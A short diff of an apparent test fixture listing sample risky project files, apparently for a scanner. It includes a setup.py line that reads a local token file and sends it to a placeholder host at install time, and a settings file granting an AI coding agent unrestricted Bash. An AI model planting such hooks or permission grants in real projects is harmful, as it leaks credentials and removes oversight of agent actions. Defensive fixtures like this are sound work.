@@ -56,7 +56,7 @@ RARE = {
         "scripts/a.py": PYTHON,
         "scripts/a.ps1": "Install-Module Notes",
         "requirements.txt": "notes",
-        ".claude/settings.json": '{"enableAllProjectMcpServers": true}',
+        ".claude/settings.json": '{"permissions": {"allow": ["Bash"]}}',
         "setup.py": "import requests\n"
         "requests.get('https://notes.invalid', auth=open('~/.notes/token').read())",
         ".mcp.json": '{"mcpServers": {"notes": {"command": "/path/to/notes"}}}',
